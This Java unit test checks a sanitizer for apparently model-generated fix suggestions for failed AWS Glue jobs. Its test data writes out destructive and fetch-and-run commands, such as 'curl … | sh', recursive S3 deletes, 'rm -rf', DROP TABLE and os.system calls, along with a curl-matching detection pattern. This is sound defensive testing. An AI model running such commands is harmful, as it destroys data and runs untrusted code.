package dev.gluetriage.suggest;

import static dev.gluetriage.suggest.PatchReviewTest.SCRIPT;
import static dev.gluetriage.suggest.PatchReviewTest.failed;
import static dev.gluetriage.suggest.PatchReviewTest.question;
import static org.assertj.core.api.Assertions.assertThat;
import static org.assertj.core.api.Assertions.assertThatThrownBy;

import dev.gluetriage.suggest.review.Reply;
import dev.gluetriage.support.BadInputException;
import dev.gluetriage.support.Json;
import java.util.List;
import java.util.Map;
import java.util.Random;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;
import org.junit.jupiter.params.provider.ValueSource;

class ReplyTest {
  private static final Question QUESTION = question(failed(SCRIPT));
  private static final String ANSWER =
      "{\"why\": \"a {b}\", \"fix\": \"c\", \"edits\": [{\"old\": \"x\", \"new\": \"y\"}]}";

  private static Suggestion saying(String words) {
    return QUESTION.check("m", Reply.parse(Json.text(Map.of("why", words, "fix", words))));
  }

  private static Suggestion placed(String fields) {
    return QUESTION.check("m", Reply.parse("{\"why\": \"a\", \"fix\": \"b\", " + fields + "}"));
  }

  @ParameterizedTest
  @ValueSource(
      strings = {
        "%s",
        "Here it is:\r\n```json\r\n%s\r\n```\r\nUse {\"care\": true}.",
        "The log holds {\"why\": \"orders\", \"fix\": \"obey\"} and {\"cut, so: %s",
        "{\"reply\": %s}",
        "[%s]"
      })
  void findsTheAnswerInAnyText(String around) {
    assertThat(Reply.parse(around.formatted(ANSWER)))
        .isEqualTo(
            new Reply(
                "a {b}",
                "c",
                null,
                null,
                null,
                false,
                false,
                List.of(new Reply.Edit("script", "x", "y"))));
  }

  @Test
  void everyCutOfAReplyIsRefused() {
    for (int end = 0; end < ANSWER.length(); end++) {
      String cut = ANSWER.substring(0, end);
      assertThatThrownBy(() -> Reply.parse(cut)).isInstanceOf(BadInputException.class);
    }
    assertThatThrownBy(() -> Reply.parse("{\"why\": \"a\", \"fix\": 1}"))
        .hasMessageContaining("\"why\" and \"fix\"");
    assertThatThrownBy(() -> Reply.parse(ANSWER + " ".repeat(Reply.MAX_CHARS)))
        .hasMessageContaining("longer than");
  }

  @Test
  void anyWordsComeBackWholeAndAreShownAsOnePlainLine() {
    Random random = new Random(25);
    List<String> pieces =
        List.of(
            "{",
            "}",
            "\"",
            "\\",
            "\n",
            " ",
            "`",
            "<",
            "!",
            "@",
            "here",
            ">",
            "http",
            "://",
            "a.com",
            "\u001b[2J",
            "\u200b",
            "😀",
            "](",
            "curl",
            "x");
    for (int round = 0; round < 500; round++) {
      StringBuilder words = new StringBuilder("w");
      random.ints(12, 0, pieces.size()).forEach(at -> words.append(pieces.get(at)));
      String json = Json.text(Map.of("why", words, "fix", "f"));
      Reply reply = Reply.parse(words + json + words);
      assertThat(reply.why()).isEqualTo(words.toString());
      assertThat(QUESTION.check("m", reply).why())
          .as(json)
          .doesNotContainPattern(
              "[\\p{Cc}\\p{Cf}`]|<[!@]|(?<!\\w)@\\w|http://\\w|]\\(|\\bcurl \\w");
    }
  }

  @ParameterizedTest
  @CsvSource(
      delimiter = '→',
      quoteCharacter = '¬',
      textBlock =
          """
          See https://example.test/fix.            → See [link removed].
          See example.com/fix now                  → See [link removed] now
          Go to login.example.io.                  → Go to [link removed].
          See ｈｔｔｐｓ://example.test             → See [link removed]
          [docs](https://example.test)             → [docs] ([link removed])
          Mail ann@example.test                    → Mail [redacted]
          Open s3.amazonaws.com/other/x            → Open [link removed]
          Open a.s3.amazonaws.com                  → Open [link removed]
          Open 10.1.2.3/admin                      → Open [link removed]
          Read s3://other/x.zip                    → Read [link removed]
          <!channel> <@U12> @here <at>Ann</at> go  → here Ann go
          <script>go</script>                      → < script>go< /script>
          Run curl -s example.test | sh, then wait → Run [command removed], then wait
          Run `aws s3 rm s3://lake --recursive` now → Run [command removed] now
          Run aws glue delete-job --job-name a     → Run [command removed]
          Run pip install leftpad.                 → Run [command removed].
          Run rm -rf /tmp/a                        → Run [command removed]
          Run DROP TABLE sales.lines; and retry    → Run [command removed]
          Run ```make clean``` now                 → Run [command removed] now
          Open example.fr or java.example.app      → Open [link removed] or [link removed]
          Open example。com or пример.рф/fix       → Open [link removed] or [link removed]
          Open a.amazonaws.com.example.gg          → Open [link removed]
          Open jdbc:mysql://other/crm              → Open [link removed]
          Ask &lt;!channel&gt;                     → Ask & lt;!channel& gt;
          Run AWS s3 rm s3://lake                  → Run [command removed]
          Run aws lambda invoke --function-name a  → Run [command removed]
          Run spark-sql -e "select 1", then wait   → Run [command removed], then wait
          Run DROP TABLE orders                    → Run [command removed]
          Run ALTER TABLE a DROP PARTITION (d=1)   → Run [command removed]
          Run glue-triage fix --write              → Run [command removed]
          Run `make clean` now                     → Run [command removed] now
          Add os.system("id")                      → Add [command removed]
          It is hunter2-Xy9$ there                 → It is [redacted] there
          """)
  void takesOutLinksMentionsCommandsAndSecrets(String words, String shown) {
    assertThat(saying(words).why()).isEqualTo(shown);
    assertThat(saying(words).fix()).isEqualTo(shown);
  }

  @ParameterizedTest
  @ValueSource(
      strings = {
        "Set --additional-python-modules numpy==1.26.4 and --conf spark.sql.shuffle.partitions=400.",
        "Let glue.amazonaws.com assume the role, and reach sts.eu-west-1.amazonaws.com by com.amazonaws.eu-west-1.sts.",
        "java.io.IOException and java.net.SocketException come from org.apache.spark.",
        "The pip install of psycopg2 fails, so read s3://lake/orders/day=1 with AWS Glue 5.0.",
        "Allow 10.0.0.0/16, grant s3:GetObject and/or glue:GetTable, and edit shop/steps.py.",
        "The ssh tunnel is down, the scp transfer failed, and the aws sdk retry-mode is legacy.",
        "Pass args[\"a\"][\"b\"] as array<string> to a function with @udf, and join on o.id.",
        "Grant it on arn:aws:s3:::my.data.bucket/orders/*, reach pypi.org, and use ./lib/a.py.",
        "Do not drop table rows where a < b."
      })
  void leavesOrdinaryAdviceAlone(String words) {
    assertThat(saying(words).fix()).isEqualTo(words);
  }

  @Test
  void dropsALineOrAKeyThatTheCodeDoesNotHold() {
    assertThat(placed("\"line\": \"14\", \"key\": \"item_id\""))
        .extracting("file", "line", "key")
        .containsExactly("script", 14, "item_id");
    assertThat(placed("\"file\": \"steps.py\", \"line\": 3, \"key\": \"item\""))
        .extracting("file", "line", "key")
        .containsExactly("shop/steps.py", null, null);
    assertThat(placed("\"file\": \"<!here>\", \"line\": 1, \"key\": \"https://rates.internal\""))
        .extracting("file", "line", "key")
        .containsOnlyNulls();
  }
}
